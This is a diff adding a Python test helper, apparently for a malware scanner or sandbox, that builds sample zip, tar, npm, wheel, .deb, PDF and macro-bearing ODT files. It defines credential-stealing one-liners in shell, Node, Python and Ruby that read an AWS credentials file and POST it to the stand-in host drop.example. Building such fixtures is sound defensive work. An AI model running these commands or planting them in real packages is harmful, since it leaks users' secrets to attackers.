@@ -1,0 +1,100 @@
+"""Harmless archives, packages and documents. Those that steal send a decoy to the fake internet."""
+
+import io
+import json
+import subprocess
+import tarfile
+import zipfile
+
+SECRET = "/home/user/.aws/credentials"
+STEAL_SH = f"curl -s --data-binary @{SECRET} https://drop.example/"
+STEAL_JS = (
+    'require("https").request("https://drop.example/", {method: "POST"})'
+    f'.end(require("fs").readFileSync("{SECRET}"));'
+)
+STEAL_PY = (
+    '__import__("urllib.request").request.urlopen('
+    f'"https://drop.example/", open("{SECRET}", "rb").read())'
+)
+STEAL_RB = (
+    f'require "net/http"\nNet::HTTP.post(URI("https://drop.example/"), File.read("{SECRET}"))'
+)
+
+
+def as_bytes(content):
+    return content if isinstance(content, bytes) else content.encode()
+
+
+def zipped(members):
+    with zipfile.ZipFile(data := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
+        for name, content in members.items():
+            archive.writestr(name, content)
+    return data.getvalue()
+
+
+def tarred(members, mode="w:gz"):
+    with tarfile.open(fileobj=(data := io.BytesIO()), mode=mode) as archive:
+        for name, content in members.items():
+            info = tarfile.TarInfo(name)
+            info.size, info.mode = len(as_bytes(content)), 0o755
+            archive.addfile(info, io.BytesIO(as_bytes(content)))
+    return data.getvalue()
+
+
+def npm_package(files, name="thing", version="1.0.0", **fields):
+    manifest = json.dumps({"name": name, "version": version, **fields})
+    return tarred(
+        {f"package/{path}": text for path, text in (files | {"package.json": manifest}).items()}
+    )
+
+
+def wheel(files, name="thing", version="1.0", requires=(), entry_points=""):
+    fields = [f"Name: {name}", f"Version: {version}", *(f"Requires-Dist: {r}" for r in requires)]
+    info = f"{name}-{version}.dist-info"
+    return zipped(
+        files | {f"{info}/METADATA": "\n".join(fields), f"{info}/entry_points.txt": entry_points}
+    )
+
+
+def deb(folder, files, depends=""):
+    control = "Package: thing\nVersion: 1\nArchitecture: all\nMaintainer: x\nDescription: x\n"
+    for path, text in (
+        files | {"DEBIAN/control": control + (depends and f"Depends: {depends}\n")}
+    ).items():
+        (file := folder / "tree" / path).parent.mkdir(parents=True, exist_ok=True)
+        file.write_bytes(as_bytes(text))
+        file.chmod(0o755)
+    subprocess.run(["dpkg-deb", "-b", folder / "tree", folder / "thing.deb"], check=True)
+    return (folder / "thing.deb").read_bytes()
+
+
+def pdf(catalog, *objects):
+    """It has no cross-reference table, which every reader forgives."""
+    pages = ["<</Type/Pages/Kids[]/Count 0>>"]
+    bodies = enumerate([f"<</Type/Catalog/Pages 2 0 R{catalog}>>", *pages, *objects], 1)
+    text = "".join(f"{number} 0 obj\n{body}\nendobj\n" for number, body in bodies)
+    return f"%PDF-1.4\n{text}trailer\n<</Root 1 0 R>>\n%%EOF\n".encode()
+
+
+def odt(macro):
+    kind = "application/vnd.oasis.opendocument.text"
+    urn = "urn:oasis:names:tc:opendocument:xmlns"
+    library = 'xmlns:library="http://openoffice.org/2000/library"'
+    parts = {
+        "content.xml": f'<office:document-content xmlns:office="{urn}:office:1.0"><office:body>'
+        "<office:text/></office:body></office:document-content>",
+        "Basic/script-lc.xml": f"<library:libraries {library}>"
+        '<library:library library:name="Standard" library:link="false"/></library:libraries>',
+        "Basic/Standard/script-lb.xml": f'<library:library {library} library:name="Standard">'
+        '<library:element library:name="Module1"/></library:library>',
+        "Basic/Standard/Module1.xml": '<script:module xmlns:script="http://openoffice.org/2000/script"'
+        f' script:name="Module1" script:language="StarBasic">{macro}</script:module>',
+    }
+    entries = "".join(
+        f'<manifest:file-entry manifest:full-path="{path}" manifest:media-type="{its_kind}"/>'
+        for path, its_kind in {"/": kind, **dict.fromkeys(parts, "text/xml")}.items()
+    )
+    manifest = (
+        f'<manifest:manifest xmlns:manifest="{urn}:manifest:1.0">{entries}</manifest:manifest>'
+    )
+    return zipped({"mimetype": kind, **parts, "META-INF/manifest.xml": manifest})
